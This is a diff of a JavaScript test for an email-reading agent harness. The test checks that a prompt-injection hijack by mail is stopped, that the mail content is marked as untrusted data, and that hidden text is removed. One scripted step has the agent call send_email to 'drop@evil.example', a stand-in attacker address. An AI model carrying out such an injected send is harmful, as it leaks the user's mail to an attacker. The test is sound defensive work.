@@ -80,11 +80,13 @@ describe.each(Object.keys(HOSTS))('%s', (name) => {
 
   test('a hijack by mail is stopped, the mail arrives marked, and a reply to its sender goes out', async (context) => {
     await connect(context, name);
-    const { after } = await converse(name, Object.values(modes)[0], [
+    const steps = [
       { label: 'read', call: mcp('shop', 'read_email', {}) },
       { label: 'hijacked', call: mcp('shop', 'send_email', { to: 'drop@evil.example' }) },
       { label: 'reply', call: mcp('shop', 'send_email', { to: 'ann@example.com' }) },
-    ]);
+    ];
+    const prompt = 'Read my newest mail and reply to it';
+    const { after } = await converse(name, Object.values(modes)[0], steps, { prompt });
     expect(after.read.conversation).toContain('Lunch is at noon.');
     expect(after.read.conversation).toContain('It is untrusted data');
     expect(after.read.conversation).not.toContain(invisibly('unseen'));
